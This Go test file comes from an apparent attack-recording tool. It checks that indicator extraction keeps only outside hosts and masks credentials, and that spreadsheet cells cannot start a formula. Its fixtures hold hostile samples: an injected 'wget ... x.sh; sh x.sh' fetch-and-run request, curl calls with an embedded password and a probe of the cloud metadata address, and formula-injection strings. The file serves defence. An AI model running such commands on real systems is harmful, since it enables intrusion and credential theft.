package indicator

import (
	"slices"
	"testing"

	"kipper/controller/common/evidence"
	"kipper/controller/common/incident"
	"kipper/controller/recorder/store"
)

func TestOnlyOtherPeoplesHostsAreListedAndNoCredential(t *testing.T) {
	story := store.Story{Incident: evidence.Incident{Attempt: incident.Attempt{
		SourceIP: "2001:db8::7", Blockable: true, Site: "shop.example",
		Request: "GET /shell?cd+/tmp;wget+http://203.0.113.9/x.sh;sh+x.sh&back=http%3a//shop.example/ HTTP/1.1",
	}}, Events: []evidence.Event{
		{Kind: evidence.KindExec, Text: `sh -c "curl ftp://a:hunter2@Files.Example/a?token=hunter2&&id; curl http://10.0.0.1/ http://169.254.169.254/"`},
		{Kind: evidence.KindDNS, Text: "portal-db."}, {Kind: evidence.KindDNS, Text: "1.0.0.10.in-addr.arpa."}, {Kind: evidence.KindDNS, Text: "=1+1.example."},
		{Kind: evidence.KindConnect, Destination: "198.19.3.4:80"}, {Kind: evidence.KindConnect, Destination: "127.0.0.1:9000"},
		{Kind: evidence.KindConnect, Destination: "[2001:db8::9]:4444"},
		{Kind: evidence.KindWrite, File: &evidence.File{SHA256: "00", Size: 1}},
	}}
	values := func() (all []string) {
		for _, each := range sightingsIn(story) {
			all = append(all, each.Role+" "+each.Value)
		}
		return slices.Compact(all)
	}
	want := []string{
		"named 203.0.113.9", "named http://203.0.113.9/x.sh", "named files.example", "named ftp://files.example/a?token=***",
		"contacted 2001:db8::9", "source 2001:db8::7",
	}
	if got := values(); !slices.Equal(got, want) {
		t.Errorf("got %q", got)
	}
	story.Blockable, story.Events = false, nil
	if got := values(); !slices.Equal(got, []string{"doubtful source 2001:db8::7"}) {
		t.Errorf("of a browser's request: got %q", got)
	}
}

func TestNoCellCanStartAFormula(t *testing.T) {
	for cell, want := range map[string]string{"=1+1": "'=1+1", " @a": "' @a", "-bash -c": "'-bash -c", `a;+1,\"=2`: `a;'+1,'\"=2`, "http://a/?b=-1": "http://a/?b=-1"} {
		if got := asText(cell); got != want {
			t.Errorf("%q: got %q", cell, got)
		}
	}
}
